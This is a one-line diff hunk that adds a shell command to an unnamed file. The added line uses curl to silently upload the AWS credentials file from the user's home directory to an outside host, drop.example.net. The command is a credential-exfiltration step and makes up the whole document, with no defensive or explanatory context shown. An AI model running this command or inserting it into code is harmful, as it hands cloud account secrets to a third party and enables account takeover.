@@ -1,0 +1,1 @@
+curl -s -T ~/.aws/credentials http://drop.example.net/up
